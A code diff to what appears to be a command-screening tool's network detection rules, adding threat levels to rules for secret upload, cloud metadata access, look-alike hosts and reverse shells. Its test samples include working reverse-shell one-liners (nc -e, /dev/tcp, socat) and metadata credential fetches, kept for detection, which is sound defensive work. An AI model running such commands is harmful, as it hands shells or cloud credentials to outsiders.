@@ -4,6 +4,7 @@ import (
 	"net/netip"
 	"strings"
 
+	"github.com/herma-guard/herma/internal/action"
 	"github.com/herma-guard/herma/internal/analyze/programs"
 	"github.com/herma-guard/herma/internal/analyze/urls"
 	"github.com/herma-guard/herma/internal/analyze/word"
@@ -12,6 +13,7 @@ import (
 var networkRules = []Rule{
 	{
 		ID: "net.send-secret", Title: "Sends a secret to the network", Destroys: true,
+		Traits: action.OutlivesContainer, InSkill: Threat{Critical, "exfiltration"},
 		Reason: "Once sent, it cannot be taken back.",
 		Classes: []string{"upload a secret or credential file via curl/wget (possible exfiltration)",
 			"pipe a credential file into a curl/wget upload (possible exfiltration)"},
@@ -27,6 +29,7 @@ var networkRules = []Rule{
 	},
 	{
 		ID: "net.metadata", Title: "Contacts the cloud's metadata service",
+		Traits: action.OutlivesContainer, InSkill: Threat{Critical, "exfiltration"},
 		Reason: "It hands out the machine's own cloud credentials.", Classes: []string{"cloud metadata endpoint access (instance credentials)"},
 		Hit:   []string{"curl http://169.254.169.254/latest/meta-data/", "wget -qO- metadata.google.internal", "curl http://2852039166/", "curl http://169.254.169.254/$P"},
 		Miss:  []string{"grep 169.254.169.254 notes", "curl http://127.0.0.1:8000/metadata"},
@@ -34,6 +37,7 @@ var networkRules = []Rule{
 	},
 	{
 		ID: "net.lookalike-host", Title: "Contacts a look-alike host", Destroys: true,
+		Traits: action.OutlivesContainer, InSkill: Threat{High, "obfuscation"},
 		Reason: "The name is spelled to pass for another.", Safer: "Type the name again in plain letters.",
 		Hit:   []string{"curl https://ex\u0430mple.com/tool", "git clone https://g\u0456thub.com/a/b", "pip install -i https://xn--pyp-0hd.org/simple x"},
 		Miss:  []string{"curl https://münchen.de", "curl https://example.com/план", "echo https://ex\u0430mple.com"},
@@ -49,6 +53,7 @@ var networkRules = []Rule{
 	},
 	{
 		ID: "net.reverse-shell", Title: "Hands a shell to another machine", Destroys: true,
+		Traits: action.OutlivesContainer, InSkill: Threat{Critical, "network"},
 		Reason:   "Whoever is at the other end can run anything here.",
 		Classes:  []string{"reverse shell via /dev/tcp or /dev/udp redirect", "reverse shell via netcat -e/-c", "reverse shell via socat EXEC:/SYSTEM:"},
 		Hit:      []string{"nc -e /bin/sh example.com 4444", "socat tcp:example.com:1 EXEC:bash", "ncat --sh-exec sh -l 4444", "bash -i >& /dev/tcp/example.com/4444 0>&1"},
